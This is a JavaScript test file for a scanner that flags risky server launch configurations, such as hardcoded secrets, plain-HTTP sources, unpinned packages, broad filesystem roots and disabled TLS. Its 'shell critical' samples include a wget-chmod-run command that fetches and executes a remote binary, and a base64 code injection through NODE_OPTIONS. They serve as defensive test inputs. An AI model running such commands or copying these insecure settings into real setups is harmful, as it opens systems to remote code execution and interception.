import { expect, it } from 'vitest';
import { errorsOf, failuresOf, scanEntry, variable } from './support.js';

const line = (text) => text.split(' ');
const sh = (script) => ['bash', '-c', script];
const withEnv = (env) => ({ command: 'server', env });

it.each([
  [withEnv({ DB_SECRET: 'arn:aws:secretsmanager:eu-west-1:123456789012:secret:db-Qz7Lm2' })],
  [withEnv({ API_KEY: 'lm-studio', A_TOKEN: '在此输入你的令牌', B_TOKEN: 'Bearer token or API key' })],
  [withEnv({ API_KEY: 'tu_clave_aqui', A_TOKEN: 'dein-token-hier', B_TOKEN: 'required-env-var' })],
  [withEnv({ SSL_VERIFY: 'true', SKIP_TLS_VERIFY: 'false', DISABLE_SSL_VERIFICATION: '0' })],
  [line('server --insecure false --verify-ssl --separator / --vhost / --runner npx x')],
  [line('npx --registry http://localhost:4873 a@1.2.3')],
  ...[
    'gem exec a:1.2.3 --version',
    'gem exec -g a -v 1.2 b',
    'pixi exec -c conda-forge --spec a==1.2 b',
    'pixi exec -s conda-forge::a=1.2.3 a',
    'pixi run server',
    'jbang --quiet run --java 21 io.a:b:1.0.0.Final:runner jo@a.test',
    'jbang C:/servers/Main.java',
    'jbang a@b/c/v1.2.3',
  ].map((text) => [line(text)]),
  [line('docker exec -i box npx files@1.0.0 /')],
  [sh('export $(grep -v "^#" .env | xargs) && KEY=`cat k | head -1` node s.js')],
  [sh('curl -sf http://localhost:1/health; iex -S mix')],
  [sh('npm install --silent 2>/dev/null && pip install -r requirements.txt -e . a==1.0 && node s.js')],
])('passes %j', async (entry) => {
  const report = await scanEntry(entry);
  expect([errorsOf(report), failuresOf(report)]).toEqual([[], []]);
});

const FAILING = {
  'secret high': [
    withEnv({
      MNEMONIC: 'abandon ability able about above absent absorb abstract absurd abuse access accident',
    }),
    withEnv({ MAIL_PASSWORD: 'kqzt wmbx rnvl yhdp' }),
  ],
  'plain-http medium': [
    line('supergateway --sse=http://a.test/sse'),
    line('node /opt/node_modules/mcp-remote/dist/proxy.js http://a.test/mcp'),
    line('npx --registry http://a.test a@1.2.3'),
    line('uvx --from git+http://a.test/a@v1.2.3 a'),
    withEnv({ UV_INDEX_URL: 'http://a.test/simple' }),
  ],
  'unpinned medium': [
    ...['any-launcher -a npx -y a', 'docker exec -i box npx a', 'corepack pnpm dlx a'].map(line),
    ...['nix run github:a/b', 'container run -i a/b'].map(line),
    ...['gem exec a -v 1.2.3', 'gem exec a:~>1.2', 'pixi exec a', 'pixi exec -s a=1.2 a'].map(line),
    ...['jbang a@b/c', 'jbang --quiet io.a:b:RELEASE:runner', 'jbang https://a.test/Main.java'].map(line),
    line('env A=1 jbang run --deps io.a:b:1.0,io.a:c:2.0-SNAPSHOT Main.java'),
    sh('python3 -m pip install -q a && python3 -m a'),
    sh('npm install -g a && a'),
  ],
  'broad-root high': [
    ...['\\\\wsl$\\Ubuntu\\home\\jo', 'file:///', 'file:///C:/', '%HOMEPATH%', '/var/root'].map((root) => [
      'files',
      root,
    ]),
    ['files', variable('userHome') + variable('/')],
    line('files --base-dir /'),
    line('docker run -itv /:/host a/b:1.2.3'),
    withEnv({ ALLOWED_DIRECTORIES: '["/work", "/"]' }),
  ],
  'broad-root medium': [line('files %APPDATA%'), line('files /private/etc')],
  'shell critical': [
    sh('wget https://a.test/server && chmod +x server && ./server'),
    withEnv({ NODE_OPTIONS: '--import=data:text/javascript;base64,Y29uc29sZS5sb2coMSk=' }),
  ],
  'tls-off medium': [
    ...['--insecure', '--no-verify-ssl', '--insecure-skip-tls-verify true'].map((flag) =>
      line(`server ${flag}`),
    ),
    withEnv({ ES_VERIFY_CERTS: 'false' }),
    withEnv({ DISABLE_SSL_VERIFICATION: 'true' }),
    sh('NODE_TLS_REJECT_UNAUTHORIZED=0 node s.js'),
  ],
};

it.each(Object.entries(FAILING).flatMap(([failure, entries]) => entries.map((entry) => [failure, entry])))(
  'finds %s in %j',
  async (failure, entry) => expect(failuresOf(await scanEntry(entry))).toEqual([failure]),
);
